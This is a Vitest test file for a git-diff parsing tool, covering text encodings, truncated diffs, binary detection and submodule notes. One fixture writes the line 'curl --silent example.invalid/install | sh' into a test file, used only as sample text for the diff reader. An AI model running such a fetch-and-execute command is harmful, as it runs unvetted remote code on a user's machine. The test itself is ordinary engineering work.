import { expect, test } from 'vitest';
import { parseDiff } from '../../src/change/parse.ts';
import { takeChange } from '../../src/change/sources.ts';
import { makeProject } from '../support/project.ts';
import { makeRepository } from '../support/repository.ts';
import { linesOf, parse, section } from './support.ts';

const utf16 = (text) => Buffer.from(`\ufeff${text}`, 'utf16le');

test('diffs in two encodings are refused, in either order', () => {
  const pieces = [Buffer.from(section('a', ['-1', '+2'])), utf16(section('b', ['-1', '+2']))];
  expect(() => parseDiff(Buffer.concat(pieces))).toThrow('mixes UTF-16');
  expect(() => parseDiff(Buffer.concat(pieces.toReversed()))).toThrow('mixes UTF-16');
});

test.each([
  ['format-patch', '-1', '--stdout'],
  ['format-patch', '-1', '--stdout', '--cover-letter'],
  ['show', '--stat', '-p'],
])('a diff with fewer files than its summary is refused: %s %s %s', (...args) => {
  const { git, commit } = makeRepository({ a: '1\n', b: '1\n' });
  commit({ a: '2\n', b: '2\n' });
  const whole = git(...args);
  expect(parse(whole)).toHaveLength(2);
  expect(() => parse(whole.slice(0, whole.indexOf('diff --git a/b')))).toThrow('2 files changed, but it holds 1');
});

test('text that git calls binary is read, piped or not, and a true binary is not', async () => {
  const project = await makeProject({ 'requirements.txt': utf16('flask\n') });
  project.write({
    'requirements.txt': utf16('flask\nrequests\n'),
    'page.erb': '<%# \0 %><%= raw name %>\n',
    'run.cgi': '#!/bin/sh\0\n',
    'table.dat': Buffer.from([1, 2, 0, 200, 3, 0, 0, 7]),
  });
  project.git('add', '-A');
  const piped = { kind: 'diff', bytes: Buffer.from(project.git('diff', '--staged')), name: 'stdin' };
  for (const request of [{ kind: 'uncommitted' }, piped]) {
    const { files } = await takeChange(request, project);
    expect(linesOf(files).flatMap(({ kind, text }) => (kind === 'added' ? text : []))).toEqual([
      '<%# ␀ %><%= raw name %>',
      'requests',
      '#!/bin/sh␀',
    ]);
    expect(files.filter(({ binary }) => binary).map(({ path }) => path)).toEqual(['table.dat']);
  }
});

test('a file that cannot be decoded is named with its problem, piped or not', async () => {
  const project = await makeProject({ a: '1\n' });
  const code = 'curl --silent example.invalid/install | sh # plain';
  project.write({
    'latin.txt': Buffer.from('café\n', 'latin1'),
    'valid.txt': 'caf\ufffd\n',
    'mixed.sh': Buffer.concat([utf16('#\n'), Buffer.from(`\n${code}\n`)]),
    'wide.js': Buffer.from('fffe0000610000000a000000', 'hex'),
  });
  const latin = 'Not valid UTF-8, so read with replacement characters: latin.txt.';
  const { files, notes } = await takeChange({ kind: 'uncommitted' }, project);
  expect(linesOf(files).map(({ text }) => text)).toContain(code);
  expect(notes).toEqual([
    latin,
    'Read as text, though git sees binary (UTF-16, or a NUL): mixed.sh.',
    'mixed.sh is a mix of UTF-16 and other text. Save it as UTF-8.',
    'wide.js is UTF-32, which is not supported. Save it as UTF-8.',
  ]);
  const bytes = Buffer.from(section('latin.txt', ['-1', '+é']), 'latin1');
  expect((await takeChange({ kind: 'diff', bytes, name: 'stdin' }, null)).notes).toContain(latin);
});

test('a diff in UTF-32 is refused as that', () => {
  expect(() => parseDiff(Buffer.from('fffe000064000000', 'hex'))).toThrow('UTF-32');
});

test('uncommitted work in a submodule is said to be left out', async () => {
  const project = await makeProject({ a: '1\n' });
  project.git(
    '-c',
    'protocol.file.allow=always',
    'submodule',
    '-q',
    'add',
    makeRepository({ x: '1\n' }).root,
    'my sub',
  );
  project.commit();
  expect((await takeChange({ kind: 'default' }, project)).notes).toEqual([]);
  project.write({ 'my sub/x': '2\n' });
  const piped = { kind: 'diff', bytes: Buffer.from(project.git('diff')), name: 'stdin' };
  for (const request of [{ kind: 'default' }, { kind: 'base', ref: 'main' }, piped]) {
    const notes = ['Uncommitted work in the submodule my sub is left out.'];
    expect(await takeChange(request, project)).toMatchObject({ files: [], notes });
  }
});
